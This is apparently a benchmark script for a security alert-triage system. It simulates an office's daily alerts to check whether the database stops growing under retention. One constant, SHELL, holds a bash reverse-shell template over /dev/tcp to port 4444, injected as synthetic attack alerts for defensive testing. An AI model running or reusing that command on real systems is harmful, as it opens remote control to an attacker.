"""Whether the database stops growing under retention.

A small office is lived through day by day, on a simulated clock. Commands, files and addresses are ever
new, and laptops come and go with their users. Each night an analyst resolves the queue and retention runs.
"""

import time
from argparse import ArgumentParser
from collections.abc import Iterator
from datetime import UTC, datetime
from itertools import count
from random import Random
from string import ascii_lowercase
from typing import Any
from unittest.mock import patch

from django.apps import apps
from django.db import connection
from django.test import override_settings
from django.utils import timezone

from aisoc.commands import WrongCall
from aisoc.tenancy.access import Caller
from aisoc.tenancy.models import Tenant
from triage.casework.feedback import Opinion, judge_case
from triage.engine.words import DAY, HOUR
from triage.evaluation.scratch import scratch_tenant
from triage.formats import Alert
from triage.incidents import working
from triage.intake.ingest import ingest
from triage.investigation.investigate import investigate_due
from triage.learning import spot_checks
from triage.models import Case, Feedback
from triage.models.incidents import Incident
from triage.operations import retention
from triage.operations.audit import audit
from triage.store import sql

FIRST_DAY = 20_000  # since the epoch
LAPTOPS, TENURE = 16, 80  # days
LAST_DAYS = 100
ATTACK_EVERY = 20  # days
SHELL = "bash -i >& /dev/tcp/{}/4444 0>&1"


def add_arguments(parser: ArgumentParser) -> None:
    parser.add_argument("--days", type=int, default=300, help="how many to simulate (300)")
    parser.add_argument("--retention-days", type=int, default=30, help="as AISOC_RETENTION_DAYS (30)")
    parser.add_argument("--decision-days", type=int, default=0, help="as AISOC_DECISION_DAYS (0, for ever)")
    parser.add_argument(
        "--database-url", metavar="URL", help="a scratch PostgreSQL database, in place of SQLite"
    )


def run(options: dict[str, Any]) -> dict[str, Any]:
    days = options["days"]
    if days < 3 or options["retention_days"] < 1 or options["decision_days"] < 0:
        raise WrongCall("it takes --days 3, --retention-days 1 and --decision-days 0, or more")
    last_days, office, sizes = min(LAST_DAYS, days // 3), Office(), {}
    began = time.process_time()
    with (
        scratch_tenant(options["database_url"]) as tenant,
        override_settings(AISOC_DECISION_DAYS=options["decision_days"]),
    ):
        operator, alerts, decided, rows_before = Caller.operator(tenant), 0, [], _rows(tenant)
        for day in range(1, days + 1):
            night = datetime.fromtimestamp((FIRST_DAY + day + 1) * DAY, UTC)
            with patch.object(timezone, "now", lambda: night):  # noqa: B023
                alerts += ingest(tenant, office.day(FIRST_DAY + day), "bench").accepted
                decided.append(_work(operator))
                retention.prune(operator, options["retention_days"])
            _reclaim()
            if day % max(1, days // 12) == 0 or day in (days - last_days, days):
                sizes[day] = _bytes()
            if day == days - last_days:
                rows_before = _rows(tenant)
        grown = {name: rows - rows_before[name] for name, rows in _rows(tenant).items()}
        return {
            "alerts": alerts,
            "bytes_on_day": {str(day): size for day, size in sizes.items()},
            f"last_{last_days}_days": {
                "bytes_a_day": round((sizes[days] - sizes[days - last_days]) / last_days),
                "episodes_judged_a_day": round(sum(decided[-last_days:]) / last_days, 2),
                "rows_a_day": {name: round(rows / last_days, 2) for name, rows in grown.items() if rows},
            },
            "audit_faults": len(audit(tenant).faults),
            "cpu_seconds": round(time.process_time() - began),
        }


class Office:
    def __init__(self) -> None:
        self.random, self.numbers = Random(1), count(1)

    def day(self, day: int) -> list[Alert]:
        found = [self._alert(day, "Backup ran", "files-01", user="backup", command_line="backup --all")]
        for seat in range(LAPTOPS):
            found += self._laptop(day, seat, f"{seat}-{(day + seat * TENURE // LAPTOPS) // TENURE}")
        for _ in range(6):
            guess = {"src_ip": self._address(), "user": "admin", "succeeded": False}
            found.append(self._alert(day, "Authentication failed", "bastion", **guess))
        if day % ATTACK_EVERY == 0:
            shell = {"command_line": SHELL.format(self._address()), "severity": "high"}
            found.append(self._alert(day, "Shell spawned", "web-01", user="www-data", **shell))
        return sorted(found, key=lambda alert: alert.time)

    def _laptop(self, day: int, seat: int, name: str) -> Iterator[Alert]:
        word = "".join(self.random.choices(ascii_lowercase, k=8))
        own = {"host": f"laptop-{name}", "user": f"user-{name}", "host_ip": f"10.{seat}.{day % 250}.7"}
        yield self._alert(day, "Agent ran a script", **own, process="agent", command_line="agent --inventory")
        yield self._alert(day, "Shell command", **own, process="npm", command_line=f"npm run {word}")
        yield self._alert(day, "Sign-in", None, user=f"user-{name}@example.com", src_ip=f"198.51.100.{seat}")
        if self.random.random() < 0.3:
            site: dict[str, Any] = {"dest_ip": self._address(), "entities": [("domain", f"{word}.example")]}
            yield self._alert(day, "Uncategorised site", **own, **site, target=f"https://{word}.example/")
        if self.random.random() < 0.15:
            download = {"process": f"{word}.exe", "command_line": f"{word}.exe /install", "severity": "high"}
            yield self._alert(day, "Unsigned program", **own, **download)

    def _address(self) -> str:
        return f"2001:db8::{self.random.randrange(1 << 16):x}:{self.random.randrange(1 << 16):x}"

    def _alert(self, day: int, rule: str, host: str | None, **fields: Any) -> Alert:
        number, at = next(self.numbers), day * DAY + self.random.uniform(7, 19) * HOUR
        fields = {"severity": "low", "actor": fields["user"]} | fields
        return Alert(number, "wazuh", at, rule, repr((at, rule, host, fields)), number, host=host, **fields)


def _work(operator: Caller) -> int:
    """Triages, and resolves the queue. Returns how many episodes the analyst judged."""
    tenant, judged = operator.tenant, 0
    while investigate_due(tenant, debate=False):
        pass
    spot_checks.draw(tenant)
    for case in Case.objects.filter(tenant=tenant, status__in=Case.ACTIVE, digest_day=None).order_by("pk"):
        verdict = Feedback.Verdict.ATTACK if "web-01" in case.hosts else Feedback.Verdict.BENIGN
        judged += len(judge_case(operator, case, Opinion(verdict)).rows)
    for incident in Incident.objects.filter(tenant=tenant, status__in=Incident.ACTIVE):
        working.close(operator, incident)
    return judged


def _reclaim() -> None:
    """What autovacuum would do in a real day."""
    if connection.vendor == "postgresql":
        sql.each("VACUUM ANALYZE", [()])


def _bytes() -> int:
    """SQLite's pages in use; PostgreSQL's files, with the room in them."""
    if connection.vendor == "postgresql":
        statement = """SELECT sum(pg_total_relation_size(oid)) FROM pg_class
            WHERE relkind = 'r' AND relnamespace = current_schema()::regnamespace"""
    else:
        statement = """SELECT (page_count - freelist_count) * page_size
            FROM pragma_page_count, pragma_freelist_count, pragma_page_size"""
    return int(sql.rows(statement)[0][0])


def _rows(tenant: Tenant) -> dict[str, int]:
    owned = (model for model in apps.get_models() if hasattr(model, "tenant_id"))
    return {model.__name__: model._base_manager.filter(tenant=tenant).count() for model in owned}
